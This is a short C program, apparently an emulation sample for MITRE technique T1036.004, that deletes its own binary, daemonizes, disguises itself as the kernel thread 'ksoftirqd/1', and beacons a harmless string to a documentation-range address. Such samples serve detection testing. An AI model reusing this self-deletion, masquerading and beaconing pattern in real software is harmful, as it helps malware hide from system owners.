// T1036.004 deletes itself, takes a kernel thread name and beacons.
#include <arpa/inet.h>
#include <sys/prctl.h>
#include <sys/socket.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  char self[512] = {0};
  if (readlink("/proc/self/exe", self, sizeof self - 1) > 0) unlink(self);
  if (fork()) return 0;
  setsid();
  prctl(PR_SET_NAME, "ksoftirqd/1");
  struct sockaddr_in a = {.sin_family = AF_INET, .sin_port = htons(7712)};
  inet_pton(AF_INET, "203.0.113.200", &a.sin_addr);
  for (int i = 0; i < 5; i++) {
    int s = socket(AF_INET, SOCK_STREAM, 0);
    if (!connect(s, (struct sockaddr*)&a, sizeof a)) send(s, "toy\n", 4, MSG_NOSIGNAL);
    close(s);
    sleep(1);
  }
  return 0;
}
